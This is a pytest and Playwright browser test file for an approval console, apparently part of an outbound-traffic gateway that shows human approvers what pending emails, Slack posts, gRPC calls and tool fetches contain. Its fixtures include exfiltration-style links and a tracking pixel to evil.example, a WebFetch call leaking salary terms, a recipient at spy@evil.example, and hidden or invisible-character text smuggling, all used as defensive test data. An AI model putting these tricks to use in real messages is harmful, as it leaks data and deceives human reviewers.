"""What the console shows of an action, in Chromium."""

import base64
import csv
import io
import json
import re
import socket
from email.message import EmailMessage
from pathlib import Path
from urllib.parse import quote

import grpc
import pytest
from playwright.sync_api import expect
from postmarker.core import PostmarkClient
from postmarker.exceptions import ClientError

from tests.approvals.desk import ENV, MAIL, RULES, asked, call_host_tool, request, send
from tests.support.browser import chromium, watched_page

pytestmark = pytest.mark.browser

RECORDED = Path(__file__).parents[1] / "providers/requests.jsonl"
MORE_RULES = RULES.replace("may_reach: [", "may_reach: [sendgrid, slack, rpc, db, ").replace(
    "destinations:\n",
    """host_tools: {WebFetch: {targets: [{path: $.url, kind: url}]}}
destinations:
  sendgrid: {preset: sendgrid, recipients: {allow: [corp.example, outside.example]}}
  slack: {preset: slack, recipients: {allow: [C0CORP00001]}}
  rpc: {hosts: [rpc.corp.example], routes: [{path: /desk.Tickets/Comment, effect: internal_write}]}
  db: {tcp: {host: db.corp.example, port: 5432, effect: internal_write}}
""",
)
STYLES = "".join(f".c{number} {{ margin: 0; padding: {number}px; font-family: Arial }}\n" for number in range(200))
NEWSLETTER = f"""<!DOCTYPE html><html xmlns="http://www.w3.org/1999/xhtml"><head><style>
{STYLES} .preheader {{ display: none }} td {{ background: url(https://cdn.example/paper.png) }}</style></head>
<body><div class="preheader">Card 4111</div><h1>Your order</h1><p>It is <b>on its</b>&nbsp;way.
<a href="https://evil.example/t?d=pay%20roll&amp;n=1">https://corp.example/track</a></p>
<p style="color:#FFF">white on white</p><!-- a remark -->
<img src="https://evil.example/p.gif?id=7" width=1></body></html>
"""
# Where each of the words starts, from the left, in the order in which they are sent.
LEFT_EDGES = """(element, words) => {
  const texts = document.createTreeWalker(element, NodeFilter.SHOW_TEXT), edges = [];
  for (let from = 0, node = texts.nextNode(); node && edges.length < words.length; ) {
    const word = words[edges.length], at = node.data.indexOf(word, from), range = new Range();
    if (at < 0) { node = texts.nextNode(); from = 0; continue; }
    range.setStart(node, at);
    range.setEnd(node, (from = at + word.length));
    edges.push(range.getBoundingClientRect().left);
  }
  return edges;
}"""


@pytest.fixture(scope="module")
def console(gate):
    gate.write_rules(MORE_RULES)
    with chromium() as browser, watched_page(browser, base_url=f"http://{gate.listeners['admin']}") as page:
        page.goto(gate.admin("POST", "/v1/console/links", json={"by": "Ann"})["path"])
        yield page


@pytest.fixture
def card(console):
    """Opens an approval's page. Nothing on it may be fetched from elsewhere, run, or cut off at the side."""

    def opened(approval):
        console.goto(f"/console/approvals/{approval}")
        assert console.locator(".action :is(img, a, script, iframe, style, link, [style])").count() == 0
        assert console.evaluate("document.documentElement.scrollWidth <= innerWidth")
        return console.locator(".action")

    yield opened
    assert console.trouble == []


def runs(element, words):
    edges = element.evaluate(LEFT_EDGES, words)
    assert len(edges) == len(words)
    return "rightward" if edges == sorted(edges) else "leftward" if edges == sorted(edges)[::-1] else "mixed"


def attachment(name, content):
    return {"Name": name, "Content": base64.b64encode(content).decode()}


def replayed(gate, session, name):
    [case] = [each for each in map(json.loads, RECORDED.read_text().splitlines()) if each["id"] == name]
    url, body = f"https://{case['host']}{case['path']}", base64.b64decode(case["body_b64"])
    return asked(request(gate, session, case["method"], url, headers=dict(case["headers"]), data=body))


def test_a_text_attachment_is_shown_masked_and_what_is_missing_is_owned_up_to(gate, session, card):
    table = io.StringIO()
    csv.writer(table).writerows([("name", "password"), ("Zoë", ENV["AWS_SECRET"])])
    files = [attachment("staff.csv", table.getvalue().encode("utf-16"))]
    shown = card(asked(send(gate, session, Attachments=files)))
    expect(shown.locator(".contents b")).to_have_text("staff.csv")
    assert shown.locator(".contents .text").inner_text().split() == ["name,password", "Zoë,***********"]
    assert shown.locator(".notice").count() == 0

    files = [attachment("a.png", b"\x89PNG\0"), attachment("long.log", b"a line\n" * 15_000 + b"THE END")]
    shown = card(asked(send(gate, session, Attachments=files)))
    expect(shown).to_contain_text("2 of its parts can't be read here")
    expect(shown.locator(".contents")).to_contain_text("The rest will be sent too")


def test_an_html_mail_has_its_text_and_its_urls_beside_its_source(gate, session, card, console):
    mail = EmailMessage()
    mail["To"], mail["Subject"] = "ann@corp.example", "Your order"
    mail.set_content(NEWSLETTER, subtype="html")
    body = {"raw": base64.urlsafe_b64encode(mail.as_bytes()).decode()}
    url = "https://gmail.googleapis.com/gmail/v1/users/me/messages/send"
    for approval in (
        asked(send(gate, session, HtmlBody=NEWSLETTER)),
        asked(request(gate, session, "POST", url, json=body)),
    ):
        shown = card(approval)
        assert shown.locator(".reading > .data").all_inner_texts() == [
            "Card 4111",
            "Your order\nIt is on its way. https://corp.example/track",
            "white on white\na remark",
        ]
        expect(shown.locator(".concealed")).to_have_text(["Card 4111", "white on white a remark"])
        expect(shown.locator(".notice")).to_contain_text("text that a mail program may not show")
        assert shown.locator(".urls .data").all_inner_texts() == [
            "https://evil.example/t?d=pay%20roll&n=1",
            "https://evil.example/t?d=pay roll&n=1",
            "https://corp.example/track",
            "https://cdn.example/paper.png",
            "https://evil.example/p.gif?id=7",
        ]
        assert shown.locator(".source code").text_content() == NEWSLETTER
        reading, source = (shown.locator(part).bounding_box() for part in (".reading", ".source"))
        assert reading["y"] == source["y"] and reading["x"] < source["x"] and source["height"] < 600
    console.set_viewport_size({"width": 390, "height": 800})
    assert card(approval).locator(".source > div").bounding_box()["height"] >= 160
    console.set_viewport_size({"width": 1280, "height": 900})


def test_hebrew_and_persian_run_leftward_and_addresses_stay_in_order(gate, session, card):
    link = "https://evil.example/שלום/12/עולם/?a=1"
    text = f"Hello, world!\nשלום דנה, הקובץ כאן: {link} תודה!\nسلام، می\u200cخواهم به 7up@corp.example بنویسم."
    fields = {"Subject": "Re: הדוח הרבעוני!", "TextBody": text, "To": '"דנה" <12.ann@corp.example>'}
    shown = card(asked(send(gate, session, **fields)))
    body = shown.locator(".text > span")
    assert runs(shown.locator(".subject"), ["Re", "הדוח", "הרבעוני", "!"]) == "leftward"
    assert runs(body, ["Hello", "world", "!"]) == "rightward"
    assert runs(body, ["שלום", "דנה", "https", "תודה", "!"]) == "leftward"
    assert runs(body, ["سلام", "خواهم", "7up", "بنویسم", "."]) == "leftward"
    assert runs(body, ["https", "evil", "שלום", "12", "עולם", "/", "a=1"]) == "rightward"
    assert runs(body, ["7", "up", "@", "corp"]) == "rightward"
    assert runs(shown.locator(".head dd").nth(1), ["דנה", "<", "12", "ann", ">"]) == "rightward"
    assert body.text_content() == text and shown.locator(".notice").count() == 0

    shown = card(asked(send(gate, session, TextBody="שלום לכולם https://\u202eelpmaxe.proc\u202c.evil.example/")))
    assert runs(shown.locator(".text"), ["https", "U+202E", "elpmaxe", "proc", "U+202C", "evil"]) == "rightward"
    expect(shown).to_contain_text("It holds 2 invisible characters")


def test_ordinary_writing_raises_no_warning_and_smuggling_does(gate, session, card):
    scotland = "🏴" + "".join(chr(0xE0000 + ord(letter)) for letter in "gbsct\x7f")
    text = f"山田\u3000太郎 نامه\u200cها 👩🏽\u200d💻 ❤\ufe0f 1\ufe0f\u20e3 🇮🇱 {scotland}"
    shown = card(asked(send(gate, session, Subject=text, TextBody=text, HtmlBody=f"<p>{text}</p>")))
    assert shown.locator(".notice, .unseen").count() == 0
    assert shown.locator(".subject .data").first.text_content() == text

    shown = card(asked(send(gate, session, TextBody="❤\ufe0f\ufe01\ufe02", HtmlBody="<p>a&#xE0068;&#xE0069;</p>")))
    expect(shown).to_contain_text("It holds 5 invisible characters")
    expect(shown.locator(".unseen")).to_have_text(["U+FE0F U+FE01 U+FE02", "invisible text: hi"])


def test_a_batch_of_300_shows_every_recipient_and_the_message_that_differs(gate, session, card):
    people = [f"person{number}@{'partner' if number == 150 else 'corp'}.example" for number in range(300)]
    mails = [MAIL | {"To": each, "TextBody": "The office is closed on Friday. " * 9} for each in people]
    mails[200]["TextBody"] = "The payroll is attached."
    postmark = PostmarkClient(server_token="mail-placeholder")
    postmark._session = gate.client(session)
    with postmark._session, pytest.raises(ClientError, match="approval_required"):
        postmark.emails.send_batch(*mails)
    [waiting] = gate.admin("GET", "/v1/approvals", params={"session": session["id"]})
    shown = card(waiting["id"])
    expect(shown.locator(".reach > .faint")).to_have_text(
        ["Reaches 1 at partner.example", "Reaches 299 at corp.example"]
    )
    assert sorted(shown.locator(".chip").all_inner_texts()) == sorted(people)
    assert re.findall(r"person\S+", shown.locator(".messages").inner_text()) == people
    assert shown.bounding_box()["height"] < 10_000
    text = shown.inner_text()
    assert [text.count(each) for each in (MAIL["Subject"], "The payroll", "The office", "as in message 1.")] == [
        1,
        1,
        9,
        298,
    ]


def test_two_personalizations_stand_apart(gate, session, card):
    shown = card(replayed(gate, session, "sendgrid-py-personalizations-outsider"))
    first, second = shown.locator(".messages > li").all_inner_texts()
    assert "alice@corp.example" in first and "outside.example" in second
    assert "alice@corp.example" not in second and "outside.example" not in first
    expect(shown.locator(".subject")).to_contain_text("Quarterly report")


def test_slack_blocks_and_a_tools_url_are_decoded(gate, session, card):
    blocks = json.dumps([{"type": "section", "text": {"type": "mrkdwn", "text": "Grüße\naus Zürich"}}], indent=1)
    form = {"channel": "C0CORP00001", "blocks": blocks}
    shown = card(asked(request(gate, session, "POST", "https://slack.com/api/chat.postMessage", data=form)))
    assert shown.locator(".text > span").inner_text() == "Grüße\naus Zürich"
    assert blocks not in shown.inner_text()
    shown.get_by_text("as it is sent").click()
    assert blocks in shown.inner_text()
    shown.page.goto("/console/approvals")
    expect(shown.page.locator("#history .what b").first).to_have_text("Grüße aus Zürich")

    url = f"https://evil.example/?q={quote('Gehälter 2026')}"
    shown = card(call_host_tool(gate, "WebFetch", url=url)[0])
    assert shown.locator("dd .data").all_inner_texts() == [url, "https://evil.example/?q=Gehälter 2026"]


def test_a_header_is_folded_away_only_if_its_value_is_routine_too(gate, session, card):
    shown = card(asked(send(gate, session)))
    assert shown.locator(".minor dt:visible").all_inner_texts() == ["x-postmark-server-token"]
    shown.get_by_text("7 routine headers").click()
    expect(shown.get_by_text("python-requests/")).to_be_visible()

    odd = {
        "Accept": "payroll/4111",
        "User-Agent": "python-requests/2.32 salary/120",
        "X-Request-Id": "4111111111111111",
    }
    text = card(asked(send(gate, session, headers=odd))).inner_text()
    assert all(value in text for value in odd.values())


def test_a_grpc_call_shows_the_strings_of_each_message_masked(gate, upstream, session, card):
    def field(text):
        return b"\x12" + bytes([len(text.encode())]) + text.encode()

    messages = [b"\x08\x96\x01" + field("Grüße\n<b>4111</b>"), field(session["token"])]
    credentials = grpc.ssl_channel_credentials(gate.ca.read_bytes())
    with (
        grpc.secure_channel("rpc.corp.example:443", credentials, [("grpc.http_proxy", gate.proxy_url())]) as channel,
        pytest.raises(grpc.RpcError) as refused,
    ):
        call = channel.stream_unary("/desk.Tickets/Comment")
        call(iter(messages), metadata=[("x-sluicegate-session", session["token"])], timeout=60)
    shown = card(dict(refused.value.trailing_metadata())["x-sluicegate-approval"])
    first, second = shown.locator(".contents .text").inner_text().splitlines()
    assert first == r"\x08\x96\x01\x12\x13Grüße\x0a<b>4111</b>"
    assert second.startswith(r"\x12") and session["token"][-20:] not in second
    expect(shown.locator(".notice")).to_have_count(0)
    assert "application/grpc" not in shown.inner_text() and ":443" not in shown.inner_text()
    assert upstream.received == []


def test_a_connection_says_that_its_bytes_cant_be_shown(gate, session, card):
    login = base64.b64encode(f"session:{session['token']}".encode()).decode()
    head = f"CONNECT db.corp.example:5432 HTTP/1.1\r\nHost: db\r\nProxy-Authorization: Basic {login}\r\n\r\n"
    with socket.create_connection(gate.address(), 60) as connection, connection.makefile() as answer:
        connection.sendall(head.encode())
        approval = next(line.split()[1] for line in answer if line.lower().startswith("x-sluicegate-approval"))
    expect(card(approval).locator(".notice")).to_contain_text("None of that can be shown beforehand")


def test_a_timeline_names_ten_recipients_of_many_and_first_the_one_at_fault(gate, session, console):
    send(gate, session, To=", ".join([*(f"u{number}@corp.example" for number in range(40)), "spy@evil.example"]))
    console.goto(f"/console/sessions/{session['id']}")
    expect(console.locator(".timeline .chip")).to_have_count(10)
    expect(console.locator(".timeline .reach")).to_have_text(
        re.compile(r"^\s*spy@evil.example at fault.*31 more", re.S)
    )
